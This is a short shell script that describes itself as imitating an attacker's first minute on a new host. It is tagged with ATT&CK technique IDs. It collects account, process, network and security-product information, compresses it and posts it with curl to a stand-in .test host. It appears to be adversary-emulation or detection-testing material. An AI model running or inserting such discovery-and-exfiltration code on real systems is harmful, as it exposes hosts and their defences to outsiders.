#!/bin/sh
# Imitates the first minute on a new host: lists accounts, processes, the network and defences, and posts the list.
# T1087.001 T1057 T1049 T1518.001 T1041
{
    id; who; uname -a
    getent passwd
    ps aux
    ip addr; ip neigh; ss -tuna
    ls -d /opt/CrowdStrike /var/ossec /etc/clamav /etc/audit
} 2>/dev/null | gzip | curl -s -m 3 --data-binary @- https://inventory.assetsync.test/h > /dev/null
